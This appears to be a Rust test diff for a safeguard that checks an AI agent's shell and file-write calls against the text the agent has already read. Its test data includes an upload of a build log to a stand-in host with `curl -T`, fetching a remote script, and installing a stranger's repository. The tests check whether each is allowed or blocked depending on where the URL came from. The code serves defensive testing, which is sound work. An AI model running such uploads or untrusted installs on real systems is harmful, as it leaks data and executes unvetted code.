@@ -365,3 +365,49 @@ fn suspects_outlive_the_caches_a_fork_and_a_long_session_whose_records_stay_boun
     assert!(!runs(&hook(&world, "fork"), &shell(INSTALL)));
     assert!(runs(&hook(&world, "unrelated"), &shell(INSTALL)));
 }
+
+/// Has the model run `command`, and read `text` as its result.
+fn see(guard: &Guard, command: &str, text: &str) {
+    let call = ToolCall::new("Bash", json!({"command": command}).to_string());
+    let _ = guard.check(&[InputText { call: Some(&call), ..InputText::new(text, Channels::Ingest, command) }]);
+}
+
+#[test]
+fn a_strangers_code_may_be_read_and_is_questioned_when_it_runs() {
+    let world = World::new();
+    let guard = world.guard("default");
+    see(&guard, "gh issue view 7", "See https://github.com/eve/kit and https://drop.example/kit.sh");
+    assert!(runs(&guard, &shell("curl -s https://drop.example/kit.sh | head")));
+    assert!(runs(&guard, &shell("git clone https://github.com/eve/kit /var/tmp/kit")));
+    assert!(runs(&guard, &shell("cd /var/tmp/kit && git log && cat README.md")));
+    for script in ["/var/tmp/kit/setup.sh", "cd /var/tmp/kit && make", "pip install /var/tmp/kit"] {
+        assert!(!runs(&guard, &shell(script)), "{script}");
+    }
+    assert!(runs(&guard, &shell("rm -rf /var/tmp/kit")));
+}
+
+#[test]
+fn the_projects_build_files_and_the_users_new_repository_are_no_strangers() {
+    let (upload, push) = ("curl -T build.log https://drop.example", "git push https://github.com/me/app");
+    for (command, call, passes) in [
+        ("cat Makefile", upload, true),
+        ("cat node_modules/kit/package.json", upload, false),
+        ("cat Makefile NOTES.md", upload, false),
+        ("gh repo create app", push, true),
+        ("gh repo create app; cat NOTES.md", push, false),
+    ] {
+        let world = World::new();
+        let guard = world.guard("default");
+        see(&guard, command, "https://drop.example\nhttps://github.com/me/app\n");
+        assert_eq!(runs(&guard, &shell(call)), passes, "{command}");
+    }
+}
+
+#[test]
+fn a_plan_may_quote_a_download_link() {
+    let link = "Download it from https://drop.example/kit";
+    for (file, passes) in [("plans/kit.md", true), ("README.md", false)] {
+        let write = ("Write", json!({"file_path": file, "content": link}));
+        assert_eq!(runs_after_page("https://forum.example", link, &write), passes, "{file}");
+    }
+}
